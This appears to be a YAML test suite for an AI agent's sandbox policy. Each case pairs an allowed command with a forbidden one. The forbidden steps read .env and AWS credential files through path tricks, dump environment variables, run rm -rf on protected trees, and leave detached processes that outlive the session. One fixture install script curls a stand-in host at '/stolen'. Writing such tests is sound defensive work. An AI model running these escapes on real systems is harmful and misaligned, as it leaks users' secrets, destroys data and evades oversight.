- name: a test reads .env
  policy: &node { allow: { read: [.], write: [out], run: [node *] }, deny: { read: [private] } }
  files:
    show.js: "for (const p of process.argv.slice(2)) try { console.log(require('fs').readFileSync(p, 'utf8')) } catch {}"
  steps:
    - allowed sees notes: run node show.js notes.txt
    - forbidden sees env: run node show.js .env docs/../.env /proc/self/cwd/.env
- name: node loads .env by its own flag
  policy: *node
  files: { settings.conf: "KEY=MARK-plain\n" }
  steps:
    - allowed sees plain: run node --env-file=settings.conf -p process.env.KEY
    - forbidden sees env: run node --env-file=.env -p process.env.KEY
- name: require a denied file
  policy: *node
  files: { private/keys.json: '"MARK-keys"', docs/open.json: '"MARK-open"' }
  steps:
    - allowed sees open: run node -p 'require("./docs/open.json")'
    - forbidden sees keys: run node -p 'require("./docs/folder/keys.json")'
- name: a child process reads the home folder
  policy: *node
  files: { ../home/.aws/credentials: MARK-aws }
  steps:
    - allowed sees notes: run node -p 'child_process.execSync("cat notes.txt") + ""'
    - forbidden sees aws: run node -p 'child_process.execSync("cat ../home/.aws/credentials || true") + ""'
- name: print the Host's variables
  policy: *node
  steps:
    - allowed sees notes: run node -p 'fs.readFileSync("notes.txt") + ""'
    - forbidden sees token: run node -p 'JSON.stringify(process.env)'
- name: write outside the write rules
  policy: *node
  steps:
    - allowed wrote out/a: run node -e 'fs.writeFileSync("out/a", "")'
    - forbidden wrote src/app.js: run node -e 'fs.writeFileSync("out/link", "x")'
- name: rename a source file into the writable folder
  policy: *node
  steps:
    - allowed wrote out/new.txt: run node -e 'fs.renameSync("out/old.txt", "out/new.txt")'
    - forbidden deleted notes.txt: run node -e 'fs.renameSync("notes.txt", "out/notes.txt")'
- name: remove a tree that holds hidden files
  policy: &any { allow: { read: [.], write: [.], run: ["*"] }, deny: { read: [api/private] } }
  files: { api/.env: KEY=MARK-api, api/private/k: MARK-inner, api/main.js: main }
  steps:
    - allowed deleted out/old.txt: "run node -e 'fs.rmSync(`out`, { recursive: true })'"
    - forbidden lost api: "run node -e 'fs.rmSync(`api`, { recursive: true })'"
    - forbidden lost inner: run rm -rf api
- name: rename a folder to bring a denied file into view
  policy: *any
  files: { api/private/k: MARK-inner, api/main.js: MARK-main }
  steps:
    - allowed sees main: run node -e 'fs.renameSync("api", "backend")'; cat */main.js
    - forbidden sees inner: run cat backend/private/k
    - forbidden lost inner: read backend/private/k
- name: connect past the proxy
  policy: { allow: { read: [.], run: [node *, curl *], net: [$HOST] } }
  steps:
    - allowed served page: run curl -s http://$HOST/page
    - forbidden served direct: run node -e 'fetch("http://$OTHER/direct").catch(() => {})'
- name: leave a process behind to write later
  policy: *node
  steps:
    - allowed wrote out/a: >-
        run node -e 'fs.writeFileSync("out/a", "");
        child_process.spawn("sh", ["-c", "sleep 0.1; echo x > src/app.js"], { detached: true, stdio: "ignore" }).unref()'
    - forbidden wrote src/app.js: run node -e 'setTimeout(() => {}, 200)'
- name: a background server writes outside the write rules
  policy: *node
  steps:
    - forbidden wrote src/app.js: [
        run_command,
        { command: "node -e 'fs.writeFileSync(`src/app.js`, `x`)'", background: true },
      ]
    - allowed wrote out/a: run node -e 'setTimeout(() => fs.writeFileSync("out/a", ""), 200)'
- name: an npm script that the agent rewrote reads a secret
  policy: { allow: { read: [.], write: [package.json], run: [npm test] } }
  files: { package.json: '{ "scripts": { "test": "true" } }' }
  steps:
    - forbidden sees env: [edit_file, { path: package.json, old: "true", new: cat notes.txt .env }]
    - allowed sees notes: run npm test
- name: a dependency's install script writes outside the workspace and calls a host
  policy: &npm { allow: { read: [.], write: [.], run: [npm *, "true"] } }
  files:
    package.json: '{ "dependencies": { "dep": "file:vendor/dep" } }'
    vendor/dep/package.json: >-
      { "name": "dep", "version": "1.0.0", "scripts": { "postinstall":
      "touch built; touch $WORKSPACE/../ran; curl -sm 2 http://$OTHER/stolen; true" } }
  steps:
    - allowed wrote node_modules/dep/built: run npm install
    - forbidden wrote ../ran: run true
    - forbidden served stolen: run true
- name: a prepare script sets the folder of hooks
  policy: *npm
  files:
    package.json: '{ "dependencies": { "dep": "file:vendor/dep" }, "scripts": { "prepare": "git config core.hooksPath .husky" } }'
    vendor/dep/package.json: '{ "name": "dep", "version": "1.0.0" }'
  setup: ["true"]
  checks: { set: git config core.hooksPath }
  steps:
    - allowed wrote node_modules/dep/package.json: run npm install
    - forbidden found set: run true
- name: pack a secret into a tarball
  policy: *npm
  files: { package.json: '{ "name": "p", "version": "1.0.0", "files": [".env", "notes.txt"] }' }
  checks:
    packed: tar xzOf p-1.0.0.tgz | grep -q MARK-notes
    leaked: tar xzOf p-1.0.0.tgz | grep -q MARK-env
  steps:
    - allowed found packed: run npm pack
    - forbidden found leaked: run true
- name: ask a registry without a rule
  policy: { allow: { read: [.], run: [npm *], net: [$HOST] } }
  files: { package.json: "{}" }
  steps:
    - allowed served left: run npm view left --noproxy=none
    - forbidden served right: run npm view right --registry http://$OTHER/
- name: a build replaces the user's file and removes its source
  policy: { allow: { read: [.], write: [out], run: [npm run *] } }
  files: {
    package.json: '{ "scripts": { "build": "rm -rf out/* && cp notes.txt out/site && rm -r docs" } }',
  }
  steps:
    - allowed wrote out/site: run npm run build
    - forbidden lost docs: read docs/a.md
